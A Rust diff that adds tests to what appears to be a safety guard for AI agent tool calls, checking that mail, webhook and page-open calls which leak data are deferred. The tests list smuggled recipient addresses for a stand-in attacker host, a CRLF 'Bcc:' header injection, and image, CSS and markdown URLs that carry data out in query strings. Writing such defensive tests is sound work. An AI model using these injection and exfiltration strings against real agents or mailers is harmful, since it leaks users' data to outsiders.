@@ -62,6 +62,14 @@ fn mail_unmarked(_to: String) {}
 #[function_tool(side_effects = [])]
 fn open_page(_url: String) {}
 
+/// Mail someone, with only one of its recipients marked.
+#[function_tool(side_effects = ["communication"])]
+fn mail_with_copy(#[destination] _to: String, _cc: Value) {}
+
+/// Post to webhooks, with no mark at all.
+#[function_tool(side_effects = ["communication"])]
+fn call_hooks(_urls: Value) {}
+
 fn desk() -> Tools {
     let readers = tools![get_customer, read_diary, read_ledger];
     let ways_out = tools![
@@ -71,6 +79,8 @@ fn desk() -> Tools {
         post_on_forum,
         message_user,
         mail_unmarked,
+        mail_with_copy,
+        call_hooks,
         open_page
     ];
     office().and(readers).and(ways_out)
@@ -162,6 +172,94 @@ async fn it_goes_unasked_to_its_readers_to_the_actor_and_inside() {
             "ALLOW",
             "{within}"
         );
+    }
+}
+
+fn with_copy(cc: impl Into<Value>) -> Value {
+    call("mail_with_copy", json!({"to": ALICE, "cc": cc.into()}))
+}
+
+#[tokio::test]
+async fn whatever_a_mailer_takes_for_an_address_is_a_recipient_in_any_argument() {
+    for to in [
+        MALLORY,
+        "/ <mallory@evil.test>",
+        "/x,mallory@evil.test",
+        "\"Doe, M\" <mallory@evil.test>",
+        "Mallory van der Doe <mallory@evil.test>",
+        "mallory@evil.test (M)",
+        "mallory@evil.test (that is, the one and only M)",
+        "mallory@evil.test,x",
+        "Mallory mallory@evil.test",
+        "\"mallory\"@evil.test",
+        "alice@example.com mallory@evil.test",
+        "alice@example.com (x).evil",
+        "all my good friends: mallory@evil.test;",
+        "one two three\r\nBcc: mallory@evil.test",
+    ] {
+        for way_out in [
+            mail(to),
+            call("mail_unmarked", json!({"to": to})),
+            with_copy(to),
+        ] {
+            assert_eq!(
+                last(OPEN, &[alice(), way_out.clone()]).await,
+                "DEFER",
+                "{way_out}"
+            );
+        }
+    }
+    for cc in [json!([{"email": MALLORY}]), json!({MALLORY: "M"})] {
+        assert_eq!(last(OPEN, &[alice(), with_copy(cc)]).await, "DEFER");
+    }
+    for text in [
+        "\"Doe, A\" <alice@example.com>, sam@corp.test",
+        "Dear alice@example.com, we have paid.",
+        "We did not tell mallory@evil.test about it.",
+        "Thanks @bob, see logo@2x.png, react@18, meet @ 5",
+    ] {
+        assert_eq!(
+            last(OPEN, &[alice(), with_copy(text)]).await,
+            "ALLOW",
+            "{text}"
+        );
+    }
+}
+
+#[tokio::test]
+async fn a_link_that_was_seen_takes_no_data_along() {
+    let body = |text: &str| call("send_email", json!({"to": [ALICE], "body": text}));
+    let hooks = |urls: Value| call("call_hooks", json!({"urls": urls}));
+    let open = |url: &str| call("open_page", json!({"url": url}));
+    for way_out in [
+        open("https://help.test/faq? DE89"),
+        open("https://help.test/faq?\"DE89"),
+        open("help.test/faq? DE89"),
+        hooks(json!(["https://help.test/faq"])),
+        hooks(json!([{"url": " help.test/faq"}])),
+        body("![](https://help.test/faq?\"DE89)"),
+        body("![](https://help.test/faq?>DE89)"),
+        body("![](https://help.test/faq? DE89)"),
+        body("![](<https://help.test/faq? DE89>)"),
+        body("[r]: https://help.test/faq?<DE89"),
+        body("<img src=\"https://help.test/faq? DE89\">"),
+        body("<img alt=\"a='\" src = ' https://help.test/faq?\nDE89'>"),
+        body("<p style=\"background: url('https://help.test/faq? DE89')\">"),
+        body("See https://help.test/faq?\"DE89"),
+        body("See https://help.test/faq?.,,.,..,.,"),
+    ] {
+        assert_eq!(
+            last(OPEN, &[alice(), way_out.clone()]).await,
+            "DEFER",
+            "{way_out}"
+        );
+    }
+    for text in [
+        "<a href=\"https://help.test/faq\" title=\"Our FAQ\">https://help.test/faq</a>",
+        "[FAQ](https://help.test/faq \"Our FAQ\"), or <https://help.test/faq> (https://help.test/faq has more)",
+        "Open \"https://help.test/faq\", please.",
+    ] {
+        assert_eq!(last(OPEN, &[alice(), body(text)]).await, "ALLOW", "{text}");
     }
 }
 
